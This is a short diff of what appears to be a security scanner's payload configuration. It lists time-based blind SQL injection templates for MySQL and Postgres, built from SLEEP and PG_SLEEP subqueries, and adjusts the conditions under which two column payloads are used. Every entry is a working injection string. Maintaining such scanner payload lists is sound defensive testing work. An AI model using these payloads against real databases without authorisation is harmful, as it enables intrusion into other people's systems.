@@ -44,8 +44,8 @@ delays:
      pattern: "VALUE'-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-'\"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-\""}
   - {name: postgres-string, pattern: "VALUE'||(Select(PG_SLEEP(SECONDS)::TEXT))||'", unread: true, from: standard}
   - {name: postgres-quoted-number, pattern: "VALUE'-(Select(0)FROM PG_SLEEP(SECONDS))-'0", needs: [number], when: [blind], from: standard}
-  - {name: mysql-column, pattern: 'VALUE,(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)', when: [blind identifier], from: standard}
-  - {name: postgres-column, pattern: 'VALUE,(Select(NULL::INT)FROM PG_SLEEP(SECONDS))', when: [blind identifier], from: standard}
+  - {name: mysql-column, pattern: 'VALUE,(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)', when: [blind identifier no-reflected], from: standard}
+  - {name: postgres-column, pattern: 'VALUE,(Select(NULL::INT)FROM PG_SLEEP(SECONDS))', when: [blind identifier no-reflected], from: standard}
   - {name: mysql-double-quoted, pattern: 'VALUE"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-"', from: deep}
 
 # SQLite cannot sleep. No other database takes a recursion that is not declared as one.
